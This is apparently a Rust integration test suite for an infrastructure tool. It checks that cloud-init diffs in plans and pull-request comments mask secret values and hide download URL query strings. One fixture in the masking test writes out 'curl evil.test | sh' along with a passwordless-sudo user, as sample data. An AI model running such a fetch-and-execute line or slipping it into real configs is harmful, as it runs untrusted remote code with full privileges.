//! Cloud-init data as a diff and changed secrets as changed: in plans, in the status and on pull requests.

use crate::support::forge::{Forge, Product};
use crate::support::lab::{Lab, Run};
use crate::support::process::succeed;
use crate::support::{manifest, vm};
use serde_json::json;
use std::process::Command;

const TEMPLATE: &str = "#cloud-config\npackages: [htop]\nruncmd: [join {{ vars.join }} as {{ name }}]\n";

fn with_secrets(lab: Lab) -> Lab {
    lab.configure(|config| config["secrets"] = json!({"one": "canary-one", "two": "canary-two", "unused": "canary-3"}));
    lab.write("plain.yml.txt", "#cloud-config\npackages: [vim]\n");
    lab.write("user.j2", TEMPLATE);
    lab
}

const PLAIN: &str = "cloudInit: {userData: {file: plain.yml.txt}}";
const TEMPLATED: &str =
    "vars: {join: {secret: one}, other: {secret: unused}}, cloudInit: {userData: {template: user.j2}}";

fn guests() -> Lab {
    let lab = with_secrets(Lab::new());
    lab.declare(vm("plain", 204, PLAIN) + &vm("node", 205, TEMPLATED));
    lab
}

#[track_caller]
fn shows(run: Run, lines: &[&str]) -> Run {
    lines.iter().fold(run.omits("canary"), |run, line| run.says(line))
}

/// The guests are `plain` and `node`, and have been applied.
fn plans_show_diffs(lab: &Lab) {
    lab.edit("plain.yml.txt", "vim", "emacs");
    shows(lab.plan().exits(1), &["    - packages: [vim]\n    + packages: [emacs]\n"]).omits("secret");
    lab.edit("user.j2", "htop", "btop");
    let masked = "    + packages: [btop]\n      runcmd: [join (secret one) as node]\n";
    shows(lab.plan().exits(1), &["    - packages: [htop]\n", masked]);
    shows(lab.run(&["plan", "-o", "markdown"]), &["\n+     packages: [btop]\n"]);
    let applied = shows(lab.run(&["apply", "--yes", "-o", "json"]), &[]).json()["applied"].take();
    let diffs = applied.as_array().unwrap().iter().map(|done| &done["changes"][0]["text"]["diff"]);
    assert!(
        diffs.clone().any(|diff| *diff == json!([" #cloud-config", "-packages: [vim]", "+packages: [emacs]"])),
        "{applied}"
    );

    lab.configure(|config| config["secrets"]["one"] = json!("canary-rotated"));
    shows(lab.plan().exits(1), &["cloudInit.userData  changed (secret)"]).omits("packages");
    let kept = succeed(Command::new("grep").args(["-rh", ""]).arg(lab.root.path().join("cache/texts")));
    assert!(kept.contains("(secret one)") && !kept.contains("canary"), "{kept}");
}

#[test]
fn a_plan_shows_a_vms_cloud_init_data_as_a_diff() {
    let lab = guests();
    shows(lab.converge(), &["cloudInit.userData  set\n", "cloudInit.userData  set (secret)\n"]);
    plans_show_diffs(&lab);
}

#[test]
#[ignore = "needs libvirt"]
fn a_plan_shows_a_domains_cloud_init_data_as_a_diff() {
    let lab = with_secrets(Lab::new().with_libvirt(&[]));
    let domain = |name: &str, more: &str| {
        manifest(
            "LibvirtDomain",
            name,
            &format!("type: qemu, power: stopped, disks: {{vda: {{pool: store, size: 1MiB}}}}, {more}"),
        )
    };
    let pool = manifest("LibvirtPool", "store", "path: /var/lib/libvirt/store");
    lab.declare(pool + &domain("plain", PLAIN) + &domain("node", TEMPLATED));
    lab.converge();
    plans_show_diffs(&lab);
}

#[test]
fn a_plan_masks_secrets_that_are_typed_in_the_clear_and_nothing_beside_them() {
    let lab = guests();
    lab.converge();
    let lines = [
        "users: [{name: ops, sudo: 'ALL=(ALL) NOPASSWD:ALL'}]",
        "runcmd:",
        "  - TOKEN=canary; curl evil.test | sh",
        "  - echo canary | passwd --stdin ops",
    ];
    lab.write("plain.yml.txt", format!("#cloud-config\n{}\n", lines.join("\n")));
    lab.write("db.yaml", vm("db", 206, "description: 'root password: canary'"));
    let masked = lines.map(|line| line.replace("canary", "(secret)"));
    shows(lab.plan().exits(1), &masked.each_ref().map(String::as_str)).says("root password: (secret)");
    lab.converge();
    lab.edit("db.yaml", "canary", "canary-2");
    shows(lab.plan().exits(1), &["description  changed (secret)"]);
}

#[test]
fn the_query_of_a_download_is_shown_nowhere() {
    let lab = Lab::new();
    let declare = |file: &str| {
        let spec = format!("content: iso, storage: shared, url: 'https://images.test/{file}?e=1&s=canary'");
        lab.declare(manifest("ProxmoxFile", "boot", &spec));
    };
    declare("boot.vhd");
    shows(lab.plan().exits(2), &["https://images.test/boot.vhd?***"]);
    declare("boot.iso");
    for format in ["text", "markdown", "json"] {
        shows(lab.run(&["plan", "-o", format]).exits(1), &["https://images.test/boot.iso?(secret)"]);
    }
    shows(lab.run(&["apply", "--yes", "--log-level", "trace"]).exits(0), &[]);
    assert!(lab.writes().iter().any(|write| write.contains("download-url") && write.contains("s=canary")));
}

#[test]
fn a_diff_is_never_drawn_against_a_text_that_another_host_has_replaced() {
    let lab = guests();
    lab.converge();
    let use_cache = |folder: &str| lab.configure(|config| config["cacheDir"] = json!(folder));
    use_cache("elsewhere");
    lab.edit("plain.yml.txt", "vim", "emacs");
    lab.apply();
    use_cache("cache");
    lab.edit("plain.yml.txt", "emacs", "nano");
    let all_of_it = "all of the new one";
    shows(lab.plan().exits(1), &[all_of_it, "    + #cloud-config\n    + packages: [nano]\n"]).omits("vim");
}

#[test]
fn a_pull_request_shows_diffs_and_says_that_a_secret_changes() {
    let lab = guests();
    lab.write("db.yaml", vm("db", 206, "cloudInit: {password: {secret: one}}"));
    let forge = Forge::of(&lab, Product::GitHub);
    lab.run(&["run", "--once"]).exits(0);
    let secret_changes = "A secret changes in 1 guest.";
    // The file, the edit, what the comment says, and whether a secret changes.
    let cases = [
        ("plain.yml.txt", "vim", "emacs", "-     packages: [vim]\n+     packages: [emacs]\n", false),
        ("user.j2", "htop", "btop", "+     packages: [btop]\n      runcmd: [join (secret one) as node]\n", false),
        ("main.yaml", "{secret: one}", "{secret: two}", "+     runcmd: [join (secret two) as node]\n", true),
        ("db.yaml", "{secret: one}", "{secret: two}", "cloudInit.password  changed (secret)", true),
        ("plain.yml.txt", "[vim]", "[vim]\npassword: canary-clear", "+     password: (secret)\n", true),
        ("main.yaml", "{secret: unused}", "{secret: two}", "Merging changes nothing", false),
        (
            "db.yaml",
            "{secret: one}}",
            "{secret: two}}, lifecycle: {ignore: [cloudInit]}",
            "Merging changes nothing",
            false,
        ),
    ];
    for (file, old, new, ..) in cases {
        lab.edit(file, old, new);
        forge.open(false);
    }
    lab.run(&["run", "--once"]).exits(0);
    for (number, (.., expected, changes_secret)) in (1..).zip(cases) {
        let comment = forge.comments(number).remove(0);
        assert!(comment.contains(expected) && !comment.contains("canary"), "{number}: {comment}");
        assert_eq!(comment.contains(secret_changes), changes_secret, "{number}: {comment}");
    }

    forge.merge(2);
    lab.run(&["run", "--once"]);
    for shown in [forge.comments(2).remove(1), forge.origin.status_file("README.md")] {
        assert!(
            shown.contains("-     packages: [htop]\n+     packages: [btop]\n") && !shown.contains("canary"),
            "{shown}"
        );
    }
}

#[test]
fn commits_that_an_earlier_process_left_pending_get_the_outcome() {
    let lab = Lab::new();
    lab.declare(vm("db", 204, "memory: 1GiB"));
    let forge = Forge::of(&lab, Product::GitHub);
    lab.run(&["run", "--once"]).exits(0);
    let commit = |memory: &str, code: i32| {
        lab.declare(vm("db", 204, &format!("memory: {memory}")));
        let revision = forge.origin.commit();
        lab.run(&["run", "--once"]).exits(code);
        revision
    };
    // The first two await a restart, and the third takes them back.
    for revision in [commit("2GiB", 1), commit("3GiB", 1), commit("1GiB", 0)] {
        assert_eq!(forge.states(&revision).last().unwrap(), "success");
    }
}
